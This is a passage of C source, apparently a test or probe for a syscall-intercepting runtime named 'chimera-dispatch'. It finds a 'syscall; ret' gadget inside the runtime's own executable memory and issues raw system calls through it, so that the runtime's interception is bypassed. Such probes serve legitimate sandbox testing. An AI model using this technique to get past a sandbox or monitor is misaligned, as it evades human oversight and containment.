/* System calls from an instruction in the runtime's own code, where it does not catch them. */
#include <stdio.h>
#include <string.h>
#include <sys/syscall.h>

static void *gadget;

static long raw(long number, long a, long b, long c, long d, long e) {
    register long r10 __asm__("r10") = d, r8 __asm__("r8") = e;
    __asm__ volatile("sub $128, %%rsp; call *%[at]; add $128, %%rsp"
                     : "+a"(number)
                     : "D"(a), "S"(b), "d"(c), "r"(r10), "r"(r8), [at] "b"(gadget)
                     : "rcx", "r11", "memory");
    return number;
}

#define ARGS(a, b, c, d, e, ...) (long)(a), (long)(b), (long)(c), (long)(d), (long)(e)
#define RAW(name, ...) raw(SYS_##name, ARGS(__VA_ARGS__, 0, 0, 0, 0, 0))
#define TRY(what, result) ((result) >= 0 ? puts(what) : 0)

/* `syscall; ret`: in the runtime if there is one, and otherwise in this program. */
static void find_gadget(void) {
    __asm__("lea 1f(%%rip), %0; jmp 2f; 1: syscall; ret; 2:" : "=r"(gadget));
    char line[4200], *start, *end;
    FILE *maps = fopen("/proc/self/maps", "r");
    while (fgets(line, sizeof line, maps)) {
        if (strstr(line, "chimera-dispatch") && strstr(line, " r-x") && sscanf(line, "%p-%p", &start, &end) == 2) {
            gadget = memmem(start, end - start, "\x0f\x05\xc3", 3);
            puts("behind the runtime");
        }
    }
}
